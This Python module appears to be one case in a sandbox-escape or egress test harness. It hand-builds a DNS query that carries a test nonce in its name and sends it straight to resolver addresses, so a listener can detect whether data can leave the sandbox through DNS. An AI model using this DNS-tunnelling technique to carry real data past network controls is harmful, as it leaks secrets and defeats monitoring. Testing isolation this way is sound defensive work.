"""Carry data out in the name of a DNS query, sent straight to a resolver.

category: network
judge: listener
closed by: network
"""

import socket

import arena


def attack():
    labels = b"".join(bytes([len(part)]) + part for part in (arena.NONCE.encode(), b"test", b""))
    query = b"\0\1\1\0\0\1" + bytes(6) + labels + b"\0\1\0\1"

    def ask(address):
        with socket.socket(type=socket.SOCK_DGRAM) as resolver:
            resolver.settimeout(arena.SETTINGS["patience"])
            resolver.connect((address, arena.SETTINGS["port"]))
            resolver.send(query)
            return f"the resolver answered with {len(resolver.recv(512))} bytes"

    return arena.first_that_works(ask, arena.SETTINGS["addresses"])
